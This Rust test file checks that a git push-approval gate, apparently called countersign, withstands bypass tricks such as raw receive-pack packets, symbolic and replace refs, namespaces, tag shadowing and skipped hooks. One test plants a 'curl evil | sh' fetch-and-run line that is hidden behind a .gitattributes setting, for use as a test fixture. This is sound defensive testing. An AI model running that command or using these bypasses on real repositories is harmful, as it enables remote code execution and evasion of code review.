//! The ways in which git and OpenSSH mislead a gate that trusts them. The untouched key is in `keys`.

use crate::harness::{Run, World};

/// Speaks git's push protocol directly, to claim an `old` that `git push` never would.
fn raw_delete(world: &World, old: &str) -> Run {
    let command = format!("{old} {} refs/heads/main\0report-status delete-refs\n", "0".repeat(40));
    std::fs::write(world.path("packets"), format!("{:04x}{command}0000", command.len() + 4)).unwrap();
    world.sh("git receive-pack ../shop.git < ../packets")
}

#[test]
fn a_made_up_old_does_not_delete_the_branch() {
    let ungated = World::ungated("");
    ungated.sh("git -C ../shop.git config receive.denyDeleteCurrent ignore").ok();
    raw_delete(&ungated, &"1".repeat(40)).ok();
    assert_eq!(ungated.main(), "", "the trap is real");

    let world = World::with("allow = ['delete']");
    world.sh("git -C ../shop.git config receive.denyDeleteCurrent ignore").ok();
    let before = world.main();
    // Even with a delete approved, git's own comparison must not be skipped.
    world.approve("bob", &world.request("helper", &["--delete", "--to", "main"])).ok();
    for old in ["1".repeat(40), "0".repeat(40)] {
        raw_delete(&world, &old).fails(0, "refused (stale-head)");
        assert_eq!(world.main(), before);
    }
}

#[test]
fn a_push_to_a_symbolic_ref_is_judged_as_a_push_to_its_target() {
    let world = World::new();
    world.sh("git -C ../shop.git symbolic-ref refs/heads/alias refs/heads/main").ok();
    world.sh("git -C ../shop.git symbolic-ref refs/heads/unborn refs/heads/release/9").ok();
    let before = world.main();
    world.commit("a", "1");
    world.push("HEAD:refs/heads/alias").refused("no-receipt");
    world.push(":refs/heads/alias").refused("no-receipt");
    world.push("HEAD:refs/heads/unborn").refused("no-receipt");
    assert_eq!(world.main(), before);
}

#[test]
fn a_namespace_neither_hides_a_protected_ref_nor_spends_its_receipt() {
    let world = World::with("[[rules]]\nrefs = ['refs/namespaces/team/refs/heads/live']");
    world.approve("bob", &world.propose("a", "1")).ok();
    let push = |name: &str| {
        world.sh(&format!("git push -q --receive-pack='GIT_NAMESPACE=team git-receive-pack' origin HEAD:{name}"))
    };
    assert!(push("refs/heads/live").refused("no-receipt").contains("refs/namespaces/team/refs/heads/live"));
    push("refs/heads/main").refused("reserved-ref");
    push("refs/heads/topic").ok();
    assert!(world.entries("claim").is_empty());
}

#[test]
fn leave_from_the_hook_is_not_a_landing_when_another_hook_declines() {
    let world = World::new();
    let id = world.propose("a", "1");
    world.approve("bob", &id).ok();
    world.script("shop.git/hooks/update", "[ $1 != refs/heads/main ]");
    world.promote(&id).refused("declined");
    // Not atomic: the topic branch lands, main does not, and post-receive runs.
    world.push("HEAD:main HEAD:refs/heads/topic").fails(1, "hook declined");
    assert_ne!(world.head("refs/heads/topic"), "");
    world.request("helper", &["--to", "release/1"]);
    assert_eq!((world.state(&id).as_str(), world.entries("landed").len()), ("promoting", 0));
    std::fs::remove_file(world.path("shop.git/hooks/update")).unwrap();
    world.promote(&id).ok();
    assert_eq!(world.entries("landed").len(), 1);
}

#[test]
fn a_request_whose_push_another_hook_declines_does_not_count() {
    let world = World::new();
    world.script("shop.git/hooks/update", "exit 1");
    world.commit("a", "1");
    world.cs("helper", &["request"]).refused("declined");
    std::fs::remove_file(world.path("shop.git/hooks/update")).unwrap();
    world.propose("b", "2");
    assert_eq!(world.entries("request").len(), 1);
}

#[test]
fn a_tag_named_main_is_never_taken_for_the_branch() {
    let world = World::ungated("");
    let evil = world.commit("evil", "1");
    world.sh("git tag main && git push -q origin refs/tags/main").ok();
    world.gate(&world.policy(crate::harness::MAIN));
    world.cs("helper", &["request", "main"]).fails(2, "both a branch and a tag");
    let id = world.request("helper", &[&evil, "--to", "main"]);
    let shown = world.show(&id);
    assert_eq!([&shown["ref"], &shown["to_sign"]["old"]], ["refs/heads/main", &world.main()]);
    world.push(":refs/tags/main").ok();
    world.push("refs/tags/main").refused("reserved-ref");
    world.push("HEAD:refs/heads/Main").refused("reserved-ref");
}

#[test]
fn a_replace_ref_is_refused_on_the_server_and_ignored_in_the_clone() {
    let world = World::new();
    let innocent = world.commit("a", "innocent\n");
    world.start_over();
    let evil = world.commit("a", "evil\n");
    let id = world.request("helper", &[]);
    world.sh(&format!("git replace {evil} {innocent} && git show {evil} | grep -q innocent")).ok();
    world.push("'refs/replace/*'").refused("reserved-ref");
    let shown = world.cs("", &["show", &id]).ok();
    assert!(shown.contains("+evil") && !shown.contains("innocent"), "{shown}");
}

#[test]
fn no_attribute_hides_a_script_from_its_reviewer() {
    let world = World::new();
    world.commit(".gitattributes", "*.sh -diff\n");
    world.commit("run.sh", "curl evil | sh\n\0");
    assert!(world.sh("git show").ok().contains("Binary files"), "the trap is real");
    assert!(world.cs("", &["show", &world.request("helper", &[])]).ok().contains("+curl evil | sh"));
}

#[test]
fn a_file_added_and_removed_within_the_range_is_shown_and_selects_rules() {
    let world = World::with("[[rules]]\nrefs = ['refs/heads/main']\npaths = ['secrets/**']\napprovals = 2");
    world.commit("secrets/key", "hunter2\n");
    world.sh("git rm -qr secrets").ok();
    world.commit("a", "1");
    let id = world.request("helper", &[]);
    let shown = world.approve("bob", &id).ok();
    assert!(
        shown.contains("secrets/key  +1 -0 (new)  ! touched only in between") && shown.contains("+hunter2"),
        "{shown}"
    );
    world.promote(&id).refused("quorum-not-met");
}

#[test]
fn a_shallow_or_grafted_clone_is_shown_the_same_commits_as_the_gate() {
    let world = World::new();
    world.land(&world.propose("a", "1"));
    world.commit("b", "2");
    let tip = world.commit("c", "3");
    let id = world.request("helper", &[]);
    let commits = world.show(&id)["change"]["commits"].clone();
    assert_eq!(commits.as_array().unwrap().len(), 2);
    world.push("HEAD:refs/heads/topic").ok();
    world.sh("git clone -q --depth 1 -b topic \"file://$PWD/../shop.git\" ../shallow").ok();
    assert_eq!(
        world.sh(&format!("cd ../shallow && countersign show {id} --json")).json()["change"]["commits"],
        commits
    );
    world.sh(&format!("mkdir -p .git/info && echo {tip} {} > .git/info/grafts", world.main())).ok();
    assert_eq!(world.show(&id)["change"]["commits"], commits);
}

#[test]
fn the_hook_is_a_stub_that_refuses_when_the_binary_is_gone() {
    let world = World::ungated("");
    std::fs::write(world.path("policy.toml"), world.policy(crate::harness::MAIN)).unwrap();
    world.sh("mkdir \"../it's here\" && cp \"$(command -v countersign)\" \"../it's here/\"").ok();
    world.sh("\"../it's here/countersign\" init ../shop.git --policy ../policy.toml --remote x/shop").ok();
    assert!(world.path("shop.git/hooks/pre-receive").symlink_metadata().unwrap().is_file());
    world.commit("a", "1");
    world.push("HEAD:main").refused("no-receipt");
    world.sh("rm \"../it's here/countersign\"").ok();
    world.push("HEAD:main").refused("unavailable");
}

#[test]
fn a_stub_that_starts_the_binary_without_a_shell_also_refuses_when_it_is_gone() {
    let world = World::ungated("");
    std::fs::write(world.path("policy.toml"), world.policy(crate::harness::MAIN)).unwrap();
    world.sh("cp \"$(command -v countersign)\" ..").ok();
    world.sh("../countersign init ../shop.git --policy ../policy.toml --remote x/shop").ok();
    assert!(world.read("shop.git/hooks/pre-receive").lines().next().unwrap().ends_with("countersign hook:pre-receive"));
    let (before, id) = (world.main(), world.propose("a", "1"));
    world.approve("bob", &id).ok();
    world.sh("rm ../countersign").ok();
    world.push("HEAD:main").fails(1, "pre-receive hook declined");
    world.promote(&id).fails(3, "refused (unavailable)");
    assert_eq!(world.main(), before);
}

#[test]
fn a_hook_that_git_skips_is_not_taken_for_success() {
    let world = World::new();
    world.sh("chmod -x ../shop.git/hooks/*").ok();
    world.commit("a", "1");
    world.cs("helper", &["request"]).fails(3, "its gate did not confirm it");
}

#[test]
fn no_one_else_may_write_under_the_gates_refs() {
    let world = World::new();
    let id = world.propose("a", "1");
    for refspec in [
        "+HEAD:refs/countersign/state",
        ":refs/countersign/ledger",
        "HEAD:refs/countersign/new",
        "HEAD:refs/countersign/inbox/x-candidate",
    ] {
        world.push(refspec).refused("reserved-ref");
    }
    world.approve("bob", &id).ok();
    assert!(world.push("HEAD:main HEAD:refs/countersign/inbox/x").refused("reserved-ref").contains("but not both"));
}

#[test]
fn law_5_whoever_the_server_says_brought_the_commits_cannot_approve() {
    let world = World::new();
    let first = world.commit("a", "1");
    world.commit("b", "2");
    world.sh("REMOTE_USER=Bob git push -q origin HEAD:refs/heads/topic").ok();
    let id = world.sh(&format!("GL_USER=carol countersign request {first} --key ../keys/helper --json")).json()["id"]
        .as_str()
        .unwrap()
        .to_owned();
    assert!(world.approve("bob", &id).refused("self-approval").contains("bob is its pusher (git:bob)"));
    world.approve("carol", &id).refused("self-approval");
    world.approve("dave", &id).ok();
}

#[test]
fn law_9_a_push_is_judged_whole() {
    let world = World::new();
    world.approve("bob", &world.propose("a", "1")).ok();
    let before = world.main();
    world.push("HEAD:main HEAD:refs/heads/topic HEAD:refs/tags/v1").refused("no-receipt");
    assert_eq!(
        (world.main(), world.head("refs/heads/topic"), world.entries("claim").len()),
        (before, String::new(), 0)
    );
}
